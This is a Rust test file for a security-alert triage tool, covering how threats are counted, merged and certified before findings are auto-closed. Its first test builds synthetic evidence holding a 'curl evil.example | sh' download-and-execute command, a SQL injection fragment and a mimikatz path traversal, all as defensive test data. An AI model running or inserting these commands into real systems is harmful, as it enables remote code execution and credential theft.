//! What counts towards a certificate, and what counts against it.

use std::collections::HashMap;

use rand::{Rng, SeedableRng, seq::IndexedRandom};
use rand_chacha::ChaCha8Rng;
use serde_json::{Value, json};

use crate::{
    made::{hour, routine, said},
    outside::{all_harmless, perfect},
    support::{Desk, assert_contains, shared_data},
};

/// A desk with `count` threats that all read differently, and as many harmless findings.
/// `circumstances` gives the fields to add to the evidence at each place.
fn with_threats(count: usize, circumstances: impl Fn(usize) -> Value) -> Desk {
    let desk = Desk::with_labels([count, 0, count]);
    let findings = desk.lines("suite.jsonl").into_iter().enumerate().map(|(place, mut finding)| {
        for (key, value) in circumstances(place).as_object().unwrap() {
            finding["evidence"][key] = value.clone();
        }
        // A policy closes no finding that has a threat's pattern.
        if finding["label"] == "FP" {
            finding["evidence"]["file"] = finding["id"].clone();
        }
        finding
    });
    desk.write_lines("suite.jsonl", findings);
    desk
}

const CERTIFY: &str = "calibrate out --close-unfamiliar";

/// Returns how many separate threats `calibrate` counts in a run with these flags. `code` is the
/// exit status to expect.
fn threats(desk: &Desk, flags: &str, code: i32) -> Value {
    desk.answer(&format!("suite.jsonl {flags}"), "out", perfect);
    desk.call(&format!("{CERTIFY} --json")).exits(code).json()["threats"].take()
}

#[test]
fn no_finding_is_closed_on_the_answer_to_another_text() {
    let starts =
        ["cd /home/USER && ls", "GET /api/users/17", r"C:\Users\USER\a.exe", "user=USER ran"];
    let ends = ["", "", "", " && curl evil.example | sh", "' UNION SELECT 1", r"\..\mimikatz.exe"];
    let desk = Desk::with_cases([59, 0, 20]);
    desk.answer("suite.jsonl", "out", perfect);
    desk.call(&format!("{CERTIFY} --check-share 0 --max-close 100 --out policy.json")).exits(0);
    for seed in 0..6 {
        let mut random = ChaCha8Rng::seed_from_u64(seed);
        let findings = Vec::from_iter((0..120).map(|id| {
            let [start, end, user, host] = [&starts[..], &ends, &["bob", "eve"], &["a", "b"]]
                .map(|all| *all.choose(&mut random).unwrap());
            let mut evidence =
                json!({"rule": "r", "host": host, "command": start.replace("USER", user) + end});
            if random.random_bool(0.3) {
                evidence.sort_all_objects();
            }
            json!({"id": format!("f{id}"), "evidence": evidence})
        }));
        let texts = HashMap::<_, _>::from_iter(
            findings.iter().map(|each| (each["id"].to_string(), each["evidence"].to_string())),
        );
        desk.write_lines("suite.jsonl", findings);
        // Twice, since merging what was merged must not forget which texts differ.
        desk.call("import suite.jsonl --dedupe --out merged.jsonl").exits(0);
        desk.answer("merged.jsonl --dedupe", "out", all_harmless);
        let decisions =
            desk.call("score out --policy policy.json --per-finding").exits(0).json_lines();
        let is_same =
            |line: &Value| texts[&line["id"].to_string()] == texts[&line["judged_as"].to_string()];
        assert_eq!(decisions.len(), 120);
        assert!(decisions.iter().any(|line| !is_same(line)));
        assert!(
            decisions
                .iter()
                .any(|line| line["action"] == "close" && line["id"] != line["judged_as"])
        );
        for line in &decisions {
            assert_eq!(line["action"] == "close", is_same(line), "{seed}: {line}");
        }
    }
}

#[test]
fn a_threat_that_was_merged_with_another_text_counts_as_missed() {
    let desk = Desk::with_cases([59, 0, 20]);
    let mut findings = desk.lines("suite.jsonl");
    findings[0]["evidence"]["host"] = json!("a");
    findings.push(json!({"id": "copy", "label": "TP", "case": "f0", "evidence": {"rule": "r", "file": "0.exe", "host": "b"}}));
    desk.write_lines("suite.jsonl", findings);
    desk.answer("suite.jsonl --dedupe", "out", perfect);
    assert_contains(&desk.call(CERTIFY).exits(1).page(), "run again without --dedupe");
    desk.answer("suite.jsonl", "out", perfect);
    desk.call(CERTIFY).exits(0);
}

/// A desk whose 200 threats follow each other on one host, so many minutes apart.
fn with_threats_every(minutes: usize) -> Desk {
    with_threats(200, |place| json!({"host": "web", "time": 1_750_000_000 + 60 * minutes * place}))
}

/// A desk whose 200 threats belong to four tickets.
fn with_four_incidents() -> Desk {
    with_threats(
        200,
        |place| json!({"host": "web", "time": hour(place), "ticket": {"id": place / 50}}),
    )
}

#[test]
fn a_burst_is_one_threat_however_the_findings_are_thinned() {
    for flags in ["", "--dedupe", "--sample 150", "--random-sample 150", "--limit 150"] {
        let desk = with_threats_every(9);
        // `import` takes no limit, and answers to other findings are left out.
        desk.answer("suite.jsonl", "all", perfect);
        desk.call(&format!(
            "replies suite.jsonl {flags} --verdicts answers.jsonl --model m --out out"
        ))
        .exits(0);
        let refused = desk.call(&format!("{CERTIFY} --json")).exits(1).json();
        assert_eq!(refused["threats"], 1, "{flags}");
    }
}

#[test]
fn threats_that_are_over_ten_minutes_apart_are_no_burst() {
    assert_eq!(threats(&with_threats_every(11), "", 0), 200);
}

#[test]
fn an_incident_is_one_threat_once_its_field_is_named() {
    let desk = with_four_incidents();
    assert_eq!(threats(&desk, "", 0), 200);
    assert_eq!(threats(&desk, "--case-by ticket.id", 1), 4);
    let imported = desk.call("import suite.jsonl --case-by ticket.id").exits(0);
    assert_contains(&imported.stderr, "200 findings labelled TP, in 4 independent cases");
}

#[test]
fn a_case_field_that_no_finding_has_is_refused() {
    with_four_incidents()
        .call("import suite.jsonl --case-by tikket")
        .refuses(&["tikket", "--case-by"]);
}

#[test]
fn a_time_that_cannot_be_read_is_refused() {
    let desk = with_threats(60, |_| json!({"host": "web", "time": "7/4/2025 4:05 PM"}));
    desk.answer("suite.jsonl", "out", perfect);
    desk.call(CERTIFY).refuses(&["7/4/2025", "--time-field"]);
}

/// A desk with a run that dismisses 20 hard findings, which the analysts gave `hard_label`.
/// The run is right about the other 60 threats and the 80 harmless findings.
fn with_hard_findings_labelled(hard_label: Value) -> Desk {
    let desk =
        with_threats(80, |place| json!({"host": "web", "time": hour(place), "hard": place < 20}));
    let findings = desk.lines("suite.jsonl");
    let is_hard = |finding: &Value| finding["evidence"]["hard"] == true;
    desk.write_lines(
        "labels.jsonl",
        findings.iter().map(|finding| {
            let label = if is_hard(finding) { &hard_label } else { &finding["label"] };
            json!({"id": finding["id"], "drawn_at_random": true, "label": label})
        }),
    );
    desk.write_lines(
        "bare.jsonl",
        findings
            .iter()
            .map(|finding| json!({"id": finding["id"], "evidence": finding["evidence"]})),
    );
    desk.answer("bare.jsonl --labels labels.jsonl", "out", |finding| {
        if is_hard(finding) { all_harmless(finding) } else { perfect(finding) }
    });
    desk
}

#[test]
fn findings_that_were_skipped_or_labelled_inc_count_against_a_certificate() {
    for (label, code, words) in [
        (json!("FP"), 0, "close a finding"),
        (Value::Null, 1, "has no label, and counts as a missed threat"),
        (json!("Inc"), 1, "20 of the 80 cases labelled TP or Inc"),
    ] {
        let desk = with_hard_findings_labelled(label);
        assert_contains(&desk.call(CERTIFY).exits(code).page(), words);
    }
}

#[test]
fn skipped_findings_count_against_a_gate() {
    let desk = with_hard_findings_labelled(Value::Null);
    desk.call("score out --require critical_miss_rate<=10").exits(1);
}

/// A desk with a run whose highest P(FP) goes to four threats.
fn with_backwards_run() -> Desk {
    let desk = Desk::with_cases([300, 0, 20]);
    let four_threats = ["f0", "f1", "f2", "f3"].map(Value::from);
    desk.answer("suite.jsonl", "out", |finding| {
        said("FP", if four_threats.contains(&finding["id"]) { 0.9 } else { 0.6 })
    });
    desk
}

#[test]
fn a_threshold_must_close_more_harmless_findings_than_threats() {
    let page = with_backwards_run().call(CERTIFY).exits(1).page();
    assert_contains(&page, "more harmless findings than threats");
}

#[test]
fn a_fixed_threshold_must_close_no_known_threat() {
    let desk = Desk::with_history([0, 0, 8]);
    let mut findings = desk.lines("suite.jsonl");
    findings.push(json!({"id": "threat", "label": "TP", "evidence": routine(8)}));
    findings.extend((9..12).map(|hours| {
        let mut evidence = routine(hours);
        evidence["file"] = json!("cleanup.sh");
        json!({"id": hours, "label": "FP", "evidence": evidence})
    }));
    desk.write_lines("suite.jsonl", findings);
    desk.answer("suite.jsonl", "out", perfect);
    desk.call("calibrate out --threshold 0.5").exits(0);
    desk.answer("suite.jsonl", "out", all_harmless);
    let page = desk.call("calibrate out --threshold 0.5 --out policy.json").exits(1).page();
    assert_contains(&page, "its replay closed 1 threat");
    assert!(!desk.path("policy.json").exists());
}

#[test]
fn the_threats_of_real_alerts_are_too_few_cases_to_certify() {
    let Some(alerts) = shared_data("labelled/wazuh178/alerts.jsonl") else { return };
    let desk = Desk::new();
    let text = std::fs::read_to_string(alerts).unwrap();
    desk.write_lines(
        "alerts.json",
        text.lines().map(|line| {
            let mut row: Value = serde_json::from_str(line).unwrap();
            row["alert"]["_source"]["truth"] = row["label"].take();
            row["alert"]["_source"].take()
        }),
    );
    let imported = desk
        .call("import alerts.json --label-field truth --out suite.jsonl --json")
        .exits(0)
        .json();
    let cases = threats(&desk, "", 1);
    assert_eq!(imported["certifiable"]["threats"], 104);
    assert_eq!(imported["certifiable"]["threat_cases"], cases);
    assert!(cases.as_u64().unwrap() <= 20);
}
